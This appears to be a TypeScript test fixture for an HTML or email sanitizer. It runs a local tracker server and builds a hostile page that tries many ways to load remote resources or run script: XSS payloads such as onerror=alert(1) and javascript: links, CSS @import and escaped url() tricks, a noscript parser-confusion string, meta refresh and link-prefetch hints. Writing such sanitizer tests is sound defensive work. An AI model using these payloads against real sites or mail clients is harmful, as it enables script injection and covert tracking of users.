import { once } from 'node:events';
import { createServer, type IncomingHttpHeaders } from 'node:http';
import type { AddressInfo } from 'node:net';

export const MARKUP = '<img src=x onerror=alert(1)><b>bold</b>';
export const PIXEL = Buffer.from(
  'iVBORw0KGgoAAAANSUhEUgAAAAEAAAABCAYAAAAfFcSJAAAADUlEQVR42mNk+M9QDwADhgGAWjR9awAAAABJRU5ErkJggg==',
  'base64',
);

/** Stands for the sender's server. It counts bare connections too, which a preconnect hint makes. */
export async function startTracker() {
  const seen = { connections: 0, requests: new Map<string, IncomingHttpHeaders>() };
  const server = createServer((request, response) => {
    seen.requests.set(request.url!, request.headers);
    response.setHeader('Content-Type', 'text/plain').end('ok');
  }).on('connection', () => seen.connections++);
  await once(server.listen(0, '127.0.0.1'), 'listening');
  return {
    url: `http://127.0.0.1:${(server.address() as AddressInfo).port}`,
    seen,
    stop() {
      server.closeAllConnections();
      server.close();
    },
  };
}

/** Tries each way to run code, fetch or navigate. Only paths under /image/ may ever load. */
export function hostileHtml(tracker: string) {
  return `<html><head>
<meta http-equiv="refresh" content="0;url=${tracker}/refresh">
<meta name="referrer" content="unsafe-url">
<base href="${tracker}/base/" target="_top">
${['preconnect', 'dns-prefetch', 'prefetch', 'prerender', 'stylesheet', 'icon'].map((rel) => `<link rel="${rel}" href="${tracker}/${rel}">`).join('')}
<link rel="preload" as="image" href="${tracker}/preload">
<style>
  @import url(${tracker}/import);
  @font-face { font-family: spy; src: url(${tracker}/font) }
  h1 { color: rgb(1, 2, 3); font-family: spy; background: url(${tracker}/image/sheet) }
  h2 { background: url(cid:dot%40example.com) }
</style>
<script src="${tracker}/script"></script>
</head><body onload="fetch('${tracker}/onload')">
<h1>Harmless heading</h1><h2>On an inline image</h2>
<script>top.location = '${tracker}/top'</script>
<img alt="inline" src="cid:dot@example.com">
<img src="${tracker}/image/src" referrerpolicy="unsafe-url" onerror="alert(1)">
<img srcset="${tracker}/image/srcset 1x">
<p style="background: \\75rl(${tracker}/image/style)">Styled</p>
<table background="${tracker}/image/table"><tr><td>Cell</td></tr></table>
<svg><image href="${tracker}/svg"/><script>alert(1)</script></svg>
<video src="${tracker}/video" poster="${tracker}/poster" autoplay></video>
<object data="${tracker}/object"></object><embed src="${tracker}/embed">
<iframe src="${tracker}/iframe"></iframe>
<iframe srcdoc="<link rel=preconnect href=${tracker}>"></iframe>
<noscript><p title="</noscript><link rel=preconnect href=${tracker}>"></p></noscript>
<form action="${tracker}/form" method="post"><button formaction="${tracker}/form">Submit</button></form>
<a href="javascript:alert(1)">Script link</a>
<a href="/v1/mailboxes">Relative link</a>
<a href="${tracker}/link" target="_top" ping="${tracker}/ping" referrerpolicy="unsafe-url">Real link</a>
</body></html>`;
}
